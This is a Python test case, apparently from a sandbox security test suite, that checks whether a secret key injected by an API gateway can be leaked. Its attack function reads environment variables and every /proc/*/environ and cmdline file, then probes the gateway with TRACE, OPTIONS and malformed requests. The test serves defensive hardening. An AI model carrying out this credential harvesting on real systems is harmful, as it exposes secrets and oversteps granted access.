"""Find the key that a gateway adds to requests: in the environment, in /proc or in a reply.

category: allow-list
judge: output
needs: proxy
proof: {secret}
closed by: environment
"""

import contextlib
import glob
import os
import urllib.parse

import arena


def attack():
    seen = b" ".join(os.environb.values())
    for path in glob.glob("/proc/[0-9]*/environ") + glob.glob("/proc/[0-9]*/cmdline"):
        with contextlib.suppress(OSError), open(path, "rb") as file:
            seen += file.read()
    if "GATEWAY_API" in os.environ:
        gateway = urllib.parse.urlsplit(os.environ["GATEWAY_API"])
        for start in ("GET /", "TRACE /", "OPTIONS *", "GET \0"):
            with contextlib.suppress(OSError):
                seen += arena.exchange(
                    gateway.hostname, gateway.port, f"{start} HTTP/1.1\r\nHost: api\r\n\r\n"
                )
        assert b" 200 " in seen, "the gateway does not pass an ordinary request"
    return f"read {arena.canary_in(seen)}"
